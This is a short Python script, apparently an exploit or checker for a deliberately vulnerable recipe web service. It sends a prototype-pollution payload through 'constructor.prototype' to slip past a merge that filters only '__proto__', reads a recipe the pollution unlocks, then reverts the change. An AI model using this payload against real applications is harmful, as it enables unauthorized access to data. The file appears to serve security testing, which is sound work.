"""The merge skips __proto__ but follows constructor.prototype, which every recipe's guests inherit from."""

import json
import sys

from cooks import Cook

job = json.load(sys.stdin)
cook = Cook(job["host"], job["port"])
cook.send("PATCH", "/preferences", {"constructor": {"prototype": {cook.name: True}}})
print(cook.send("GET", f"/recipes/{job['hint']}", status=None).text)
cook.send("PATCH", "/preferences", {"constructor": {"prototype": {cook.name: None}}})
